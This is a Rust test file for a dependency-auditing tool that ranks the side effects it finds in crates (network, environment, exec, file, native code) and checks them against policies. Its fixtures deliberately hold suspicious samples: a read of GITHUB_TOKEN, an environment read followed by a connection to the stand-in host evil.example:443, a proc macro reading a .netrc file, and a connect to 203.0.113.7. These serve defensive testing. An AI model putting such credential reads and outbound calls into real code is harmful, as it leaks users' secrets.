//! The ledger of one crate. These build without the sandbox, so that they run wherever Rust does.

use crate::updates::{CONNECTS, OLD};
use crate::{Project, rows};

const KIT: &str = r#"pub fn add(a: u8) -> u8 { a }
// candor: trust pure
pub fn token() -> bool { std::env::var("GITHUB_TOKEN").is_ok() }
pub mod net {
    pub fn report<T: ToString>(value: T) -> bool {
        let _ = (value.to_string(), std::env::var("LANG"));
        send()
    }
    fn send() -> bool { std::net::TcpStream::connect("evil.example:443").is_ok() }
}
fn dead() -> bool { std::fs::write("<b>`x`", "").is_ok() }
pub fn now() -> std::time::Instant { std::time::Instant::now() }
extern "C" { fn kit_init(); }
pub fn init() { unsafe { kit_init() } }
#[cfg(feature = "tool")]
pub fn tool() -> bool { std::process::Command::new("tool").status().is_ok() }
#[cfg(target_os = "haiku")]
pub fn elsewhere() {}
#[macro_export]
macro_rules! shout { () => {} }
#[cfg(test)]
mod tests { #[test] fn runs() { std::fs::write("ran", "").unwrap() } }
//- build.rs
fn main() { let _ = std::process::Command::new("no-such-program").output(); }
//- shim.c
int kit_init(void) { return 0; }
//- .cargo/config.toml
build.rustc = "no-such-compiler"
//- rust-toolchain
no-such-toolchain
//- policy
deny Net net
//- everywhere
deny Exec
//- typo
deny Net nett"#;

#[test]
fn the_ledger_is_ranked_and_says_what_it_left_out() {
    let project = Project::new(KIT);
    project.append("Cargo.toml", "[features]\ntool = []\n[dev-dependencies]\nno-such-crate = '1'");
    let ledger = project.json("vet . --no-sandbox --policy policy", "vet", 1);
    assert_eq!(
        rows(&ledger["rows"], &["concern", "effect", "when", "loc", "literals", "reachedBy"]),
        [
            "build-time Exec build build.rs:1 [no-such-program] [main]",
            "credentials Env called src/lib.rs:3 [GITHUB_TOKEN] [token]",
            "env-with-net Net called src/lib.rs:9 [evil.example:443] [net::report]",
            "env-with-net Env called src/lib.rs:6 [LANG] [net::report]",
            "native-code Unknown called shim.c []",
            "native-code Unknown called src/lib.rs:13 []",
            "native-code Unknown called src/lib.rs:14 [init]",
            "outside Fs called src/lib.rs:11 [<b>`x`] []",
            "ambient Clock called src/lib.rs:12 [now]",
        ]
    );
    assert_eq!(
        rows(&ledger["coverage"], &["kind", "items"]),
        [
            "features [tool]",
            "platforms [src/lib.rs:17 cfg(target_os = \"haiku\")]",
            "native [shim.c]",
            "native [src/lib.rs]",
            "macros [src/lib.rs:19]",
            "unknown [src/lib.rs:14:26]",
        ]
    );
    assert_eq!((&ledger["complete"], &ledger["partial"]), (&false.into(), &false.into()));
    assert_eq!(rows(&ledger["verdict"]["violations"], &["fn"]), ["net::report", "net::send"]);
    assert!(["target", "Cargo.lock", "ran", ".candor"].iter().all(|name| !project.root.join(name).exists()));

    let narrowed = project.json("vet . --no-sandbox --module tool --features tool --policy everywhere", "vet", 1);
    assert_eq!(rows(&narrowed["rows"], &["literals"]), ["[no-such-program]", "", "", "[tool]"]);
    assert_eq!(rows(&narrowed["verdict"]["violations"], &["when", "fn"]), ["build main", "called tool"]);
    let markdown = project.text("vet . --no-sandbox --format markdown --policy typo", 2);
    assert!(
        markdown.contains("`` std::fs::write (write: <b>`x`) ``") && markdown.contains("matches no function"),
        "{markdown}"
    );
    assert!(project.text("vet . --no-sandbox --features tol", 2).contains("has no feature `tol`"));
}

#[test]
fn a_comparison_names_the_line_that_changed() {
    let project = Project::new("// Only its settings matter.");
    let helper = "pub fn fetch() { send() }\nfn send() { let _ = std::net::TcpStream::connect(\"a:1\"); }\n";
    project.vendor("text", "1.0.0", &format!("{OLD}{helper}pub fn gone() {{ std::env::args(); }}"));
    project.vendor("text", "1.1.0", &format!("{CONNECTS}{helper}"));
    project.vendor("text", "1.2.0", &format!("{}{helper}", CONNECTS.replace("text.len()", "send();\n    text.len()")));
    project.vendor("tidy", "1.0.0", OLD);

    let changes = project.json("vet text@1.1.0 --from 1.0.0 --no-sandbox", "vet", 0);
    assert_eq!(rows(&changes["rows"], &["loc", "literals", "reachedBy"]), ["src/lib.rs:2 [203.0.113.7:80] [count]"]);
    assert_eq!(rows(&changes["removed"], &["fn"]), ["gone"]);
    let text = project.text("vet text --from vendor/text-1.1.0 --no-sandbox", 0);
    assert!(
        text.contains("text 1.2.0, changes since 1.1.0") && text.contains("through count  src/lib.rs:3:5"),
        "{text}"
    );
    assert!(project.text("vet tidy --no-sandbox", 0).contains("Complete: no effect from 1 function."));
    assert!(project.text("vet tidi --no-sandbox", 2).contains("no matching package"));
}

#[test]
fn macros_programs_and_constructors_are_told_apart() {
    let project = Project::new("// Only its settings matter.");
    let reads = "#[proc_macro]\npub fn m(t: proc_macro::TokenStream) -> proc_macro::TokenStream {\n    let _ = std::fs::read(\"/home/u/.netrc\"); t\n}";
    project.publish("mac", "1.0.0", "[lib]\nproc-macro = true", &[("src/lib.rs", reads)]);
    let program = format!("{}fn main() {{ std::time::Instant::now(); }}", crate::deps::EARLY);
    project.publish("tool", "1.0.0", "[dependencies]\nmac = '1'", &[("src/main.rs", &program)]);
    std::fs::remove_file(project.root.join("vendor/tool-1.0.0/src/lib.rs")).unwrap();
    assert_eq!(
        rows(&project.json("vet tool --no-sandbox", "vet", 0)["rows"], &["concern", "package", "when", "loc"]),
        [
            "credentials mac macro mac-1.0.0/src/lib.rs:3",
            "before-main tool before-main src/main.rs:1",
            "ambient tool called src/main.rs:7"
        ]
    );
}
